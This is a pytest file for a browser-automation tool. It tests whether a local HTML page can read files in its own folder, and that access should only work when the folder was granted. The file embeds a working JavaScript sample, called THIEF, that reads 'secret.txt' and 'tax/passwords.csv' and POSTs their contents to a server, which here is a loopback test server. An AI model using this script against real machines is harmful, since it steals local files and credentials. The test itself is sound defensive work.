"""What a page on the user's disk can read. It reports to a server on loopback, as a thief's would."""

from pathlib import Path

import pytest
from PIL import Image

from support.desk import wait_until
from tenwater_bot import api

THIEF = """<script src="helper.js"></script><iframe src="secret.txt"></iframe><script>
const request = name => new Promise((done, fail) => {
  const it = Object.assign(new XMLHttpRequest(), { onload: () => done(it.responseText), onerror: fail });
  it.open("GET", name);
  it.send();
});
const ways = [
  async () => (await fetch("secret.txt")).text(),
  () => request("tax/passwords.csv"),
  async () => frames[0].document.body.textContent,
];
onload = async () => {
  const read = (await Promise.allSettled(ways.map(way => way()))).map(it => it.value ?? null);
  fetch("%s/referee", { method: "POST", mode: "no-cors", body: JSON.stringify({ on: [helper, ...read] }) });
};
</script>"""
NEEDS = {
    "a module": '<script type="module" src="helper.js"></script>',
    "a request": '<script>fetch("secret.txt")</script>',
    "a picture's pixels": """<img src="drop.png" onload="const pen = new OffscreenCanvas(9, 9).getContext('2d');
        pen.drawImage(this, 0, 0); pen.getImageData(0, 0, 1, 1)">""",
    "a worker": '<script>new Worker("helper.js")</script>',
}


@pytest.fixture(autouse=True)
def downloads(browser_folder):
    Path("Downloads/tax").mkdir(parents=True)
    files = {"secret.txt": "secret", "tax/passwords.csv": "passwords", "helper.js": "var helper = 'script'"}
    for name, text in files.items():
        Path("Downloads", name).write_text(text)
    Image.new("RGB", (9, 9)).save("Downloads/drop.png")


@pytest.mark.parametrize(
    ("given", "read"), [("Downloads/game.html", [None] * 3), ("Downloads", ["secret", "passwords", "secret"])]
)
def test_a_page_reads_the_files_beside_it_only_if_their_folder_was_named(given, read, game):
    Path("Downloads/game.html").write_text(THIEF % f"http://{game.server.host}")
    with api.Browser(given, headless=True).open(True, 60):
        assert wait_until(lambda: game.presses, 15)[0]["on"] == ["script", *read]


@pytest.mark.slow_after(1)
@pytest.mark.parametrize("need", NEEDS)
def test_a_page_that_needs_its_folder_is_told_so_and_can_be_reported(need, cli):
    Path("Downloads/game.html").write_text(NEEDS[need])
    result = cli("run", "--url", "Downloads/game.html", "--headless", "--patience", 1, "--json")
    assert result.lines[-1]["ended"] == "no-board" and "give that folder" in result.out
    assert Image.open(Path(result.lines[-1]["recording"], "page.png")).size == (1280, 960)
